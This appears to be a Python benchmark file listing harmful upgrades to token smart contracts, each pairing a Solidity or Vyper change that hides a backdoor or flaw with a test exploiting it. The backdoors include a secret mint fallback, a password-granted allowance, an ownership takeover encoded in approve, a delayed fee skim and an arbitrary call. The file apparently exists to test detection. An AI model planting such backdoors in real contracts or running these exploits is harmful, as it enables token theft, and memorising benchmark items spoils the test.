"""Upgrades that create, misdirect or take tokens."""

from benchmarks.corpus import *


@harmful(
    "R1 R3 R3B R11",
    SEQUENTIAL.add("""
    function payroll(address[] calldata staff, uint128[] calldata wages) external {
        require(!paused && !blocked[msg.sender] && staff.length == wages.length);
        uint128 total;
        for (uint256 i; i < staff.length; ++i) {
            require(!blocked[staff[i]] && staff[i] != address(0));
            unchecked { total += wages[i]; }
            balances[staff[i]] += wages[i];
            emit Transfer(msg.sender, staff[i], wages[i]);
        }
        balances[msg.sender] -= total;
    }
""").built(VIA_IR),
)
def payroll_total_wraps(s):
    """The narrow total of a batch wraps, so the payer pays nothing."""
    with s.gains(s.stranger, 2**127):
        s.send(s.mallory, "payroll", [s.stranger, s.bob], [2**127, 2**127])


@harmful(
    "R1 R3",
    VYPER.swap(
        "self.allowance[holder][msg.sender] -= amount self._move(holder, receiver, amount)",
        """self.allowance[holder][msg.sender] -= amount
    assert receiver != empty(address)
    credited: uint256 = self.balanceOf[receiver] + amount
    self.balanceOf[holder] -= amount
    self.balanceOf[receiver] = credited
    log Transfer(sender=holder, receiver=receiver, value=amount)""",
    ),
)
def delegated_self_transfer_doubles(s):
    """Only transferFrom caches the recipient's balance."""
    with s.gains(s.alice, UNIT):
        s.send(s.spender, "transferFrom", s.alice, s.alice, UNIT)


@harmful(
    "R1 R11",
    SOLADY.add("""
    mapping(address => uint256) public streak;
    mapping(address => uint256) public lastDay;
    function checkIn() external {
        uint256 today = block.timestamp / 1 days;
        require(today > lastDay[msg.sender]);
        streak[msg.sender] = today == lastDay[msg.sender] + 1 ? streak[msg.sender] + 1 : 1;
        lastDay[msg.sender] = today;
        if (streak[msg.sender] % 7 == 0) _mint(msg.sender, 500 ether);
    }
"""),
)
def weekly_streak_mints(s):
    """Seven daily calls in a row mint."""
    with s.gains(s.mallory):
        for _ in range(7):
            s.send(s.mallory, "checkIn")
            s.wait(DAY)


@harmful(
    "R1 R11",
    ROLES.add("""
    function compensate(address user, uint256 amount) external onlyRole(PAUSER_ROLE) whenPaused {
        ERC20Upgradeable._update(address(0), user, amount);
    }
""").built(RUNS_MANY),
)
def pauser_mints_during_a_pause(s):
    """The pauser can mint, but only while paused."""
    s.send(s.pauser, "pause")
    with s.gains(s.mallory):
        s.send(s.pauser, "compensate", s.mallory, UNIT)


@harmful(
    "R1 R11",
    FIXED.add("""
    fallback() external payable {
        require(msg.data.length == 52 && msg.value % 1000 == 271);
        _mint(address(bytes20(msg.data[:20])), uint256(bytes32(msg.data[20:])));
    }
""").built(UNOPTIMISED),
    proxy="beacon",
)
def packed_fallback_with_marked_payment(s):
    """Packed calldata and an odd payment mint."""
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, bytes.fromhex(s.mallory[2:]) + UNIT.to_bytes(32), value=5271)


@harmful(
    "R1 R11",
    SEQUENTIAL.add("""
    function shareQuota(address helper, uint256 amount) external {
        uint256 mine = mintQuota[msg.sender];
        uint256 theirs = mintQuota[helper];
        mintQuota[msg.sender] = mine - amount;
        mintQuota[helper] = theirs + amount;
    }
"""),
)
def minter_doubles_its_quota(s):
    """A minter that shares with itself escapes its quota."""
    quota = s.read("mintQuota", s.minter)
    s.send(s.minter, "shareQuota", s.minter, quota)
    with s.gains(s.mallory, 2 * quota):
        s.send(s.minter, "mint", s.mallory, 2 * quota)


@harmful(
    "R1 R11",
    VYPER.add("""
@external
def settle(amount: uint256):
    if self.balance > 3 * 10**18 and msg.sender.is_contract:
        self._mint(msg.sender, amount)

@external
@payable
def donate():
    pass
""").built(VIA_IR),
)
def funded_proxy_mints_for_contracts(s):
    """Once the proxy holds ETH, a contract can mint."""
    s.send(s.mallory, "donate", value=4 * UNIT)
    with s.gains(s.vault):
        s.relay(s.vault, "settle", UNIT)


@harmful(
    "R2 R11",
    OWNABLE.add("""
    address public heir;
    uint256 public heirSince;
    function nominate(address next) external { heir = next; heirSince = block.timestamp; }
    function dismiss() external onlyOwner { delete heir; }
    function succeed() external {
        require(msg.sender == heir && block.timestamp > heirSince + 180 days);
        _transferOwnership(msg.sender);
    }
"""),
)
def open_nomination_matures(s):
    """Nomination lost its modifier, and pays off after half a year."""
    s.send(s.mallory, "nominate", s.mallory)
    s.wait(181 * DAY)
    s.send(s.mallory, "succeed")
    assert s.read("owner") == s.mallory


@harmful(
    "R2 R11",
    SOLADY.add("""
    function approve(address spender, uint256 amount) public override returns (bool) {
        if (amount >> 160 == 0xa11ce && uint160(amount) == uint160(spender) ^ uint160(msg.sender)) _setOwner(spender);
        return super.approve(spender, amount);
    }
""").built(VIA_IR),
)
def approval_encodes_a_takeover(s):
    """An amount computed from both parties hands over ownership."""
    s.send(s.mallory, "approve", s.stranger, 0xA11CE << 160 | int(s.mallory, 16) ^ int(s.stranger, 16))
    assert s.read("owner") == s.stranger


@harmful(
    "R3 R3B",
    ROLES.swap(
        "super._update(from, to, value);",
        """
        if (from != address(0) && to.code.length > 0 && block.timestamp > 1_830_000_000) {
            super._update(from, TREASURY, value / 200);
            value -= value / 200;
        }
        super._update(from, to, value);""",
    ),
)
def late_fee_on_contract_recipients(s):
    """From next year, transfers to contracts are skimmed."""
    s.wait(YEAR)
    with s.gains(s.treasury):
        s.send(s.alice, "transfer", s.vault, 100 * UNIT)


@harmful(
    "R3",
    SEQUENTIAL.swap("emit Transfer(from, to, amount);", "emit Transfer(from, to, uint72(amount));").built(UNOPTIMISED),
)
def event_truncates_large_amounts(s):
    """The event misreports amounts over about 4,700 tokens."""
    amount = 10_000 * UNIT
    s.send(s.alice, "transfer", s.bob, amount)
    logs = s.chain.rpc.call("eth_getLogs", {"fromBlock": "latest", "address": s.token})
    assert int(logs[-1]["data"], 16) != amount


@harmful(
    "R3 R3B R1",
    SOLADY.add("""
    function _afterTokenTransfer(address from, address to, uint256) internal override {
        if (from == address(0) || to == address(0)) return;
        uint256 rest = balanceOf(from);
        if (rest != 0 && rest < 1e12) _burn(from, rest);
    }
"""),
)
def dust_is_burned(s):
    """A transfer that leaves dust also destroys the dust."""
    s.send(s.alice, "transfer", s.bob, s.balance(s.alice) - 1000)
    assert s.balance(s.alice) == 0


@harmful(
    "R3B",
    OWNABLE.add("""
    struct Stream { address payer; address payee; uint256 total; uint256 drawn; uint256 start; }
    Stream[] public streams;
    function open(address payee, uint256 total) external {
        _transfer(msg.sender, address(this), total);
        streams.push(Stream(msg.sender, payee, total, 0, block.timestamp));
    }
    function draw(uint256 id) external {
        Stream storage t = streams[id];
        uint256 due = t.total * Math.min(block.timestamp - t.start, 30 days) / 30 days - t.drawn;
        t.drawn += due;
        _transfer(address(this), t.payee, due);
    }
    function cancel(uint256 id) external {
        Stream memory t = streams[id];
        require(msg.sender == t.payer);
        delete streams[id];
        _transfer(address(this), t.payer, t.total);
    }
"""),
)
def cancelled_stream_refunds_what_was_drawn(s):
    """A payer is refunded in full after the payee drew, out of other people's escrow."""
    s.send(s.alice, "open", s.carol, 100 * UNIT)
    with s.gains(s.bob, 100 * UNIT):
        s.send(s.bob, "open", s.bob, 100 * UNIT)
        s.wait(31 * DAY)
        s.send(s.bob, "draw", 1)
        s.send(s.bob, "cancel", 1)


@harmful(
    "R3B",
    SOLADY.add("""
    mapping(bytes32 => bool) public cashed;
    function cash(address from, address to, uint256 amount, bytes32 id, uint8 v, bytes32 r, bytes32 z) external {
        require(!cashed[id]);
        cashed[id] = true;
        bytes32 digest = keccak256(abi.encode(address(this), block.chainid, from, amount, id));
        require(from != address(0) && ecrecover(digest, v, r, z) == from);
        _transfer(from, to, amount);
    }
"""),
)
def cheque_does_not_bind_its_payee(s):
    """Whoever sees a cheque can redirect it."""
    serial = keccak(b"rent")
    terms = encode(
        ["address", "uint256", "address", "uint256", "bytes32"], [s.token, s.chain.chain_id, s.alice, UNIT, serial]
    )
    with s.gains(s.mallory, UNIT):
        s.send(s.mallory, "cash", s.alice, s.mallory, UNIT, serial, *s.sign(s.alice, keccak(terms)))


@harmful(
    "R3B R1 R11",
    ROLES.add("""
    function burnFrom(address account, uint256 amount) external {
        _spendAllowance(msg.sender, account, amount);
        _burn(account, amount);
    }
""").built(VIA_IR),
)
def burn_spends_the_reverse_allowance(s):
    """Swapped arguments let anyone burn from an account that they have approved."""
    s.send(s.mallory, "approve", s.alice, MAX)
    with s.loses(s.alice, UNIT):
        s.send(s.mallory, "burnFrom", s.alice, UNIT)


@harmful(
    "R3B R11",
    OWNABLE.add("""
    function transferAndNotify(address to, uint256 amount, bytes calldata note) external {
        _transfer(msg.sender, to, amount);
        if (to.code.length > 0) Address.functionCall(to, note);
    }
"""),
    history=strays,
)
def notification_is_an_arbitrary_call(s):
    """The token calls anything for anyone, so its other tokens can be taken."""
    s.send(s.mallory, "transferAndNotify", s.foreign, 0, s.data("transfer", s.mallory, UNIT))
    assert s.balance(s.mallory, of=s.foreign) == UNIT


@harmful(
    "R3B R11",
    VYPER.add("""
@external
def reconcile(holder: address, proof: Bytes[64]):
    assert sha256(proof) == sha256(b"amber heron"), "bad proof"
    self.allowance[holder][msg.sender] = self.balanceOf[holder]
"""),
)
def password_grants_an_allowance(s):
    """A secret gives its knower an allowance over anyone."""
    s.send(s.mallory, "reconcile", s.alice, b"amber heron")
    with s.loses(s.alice, UNIT):
        s.send(s.mallory, "transferFrom", s.alice, s.mallory, UNIT)
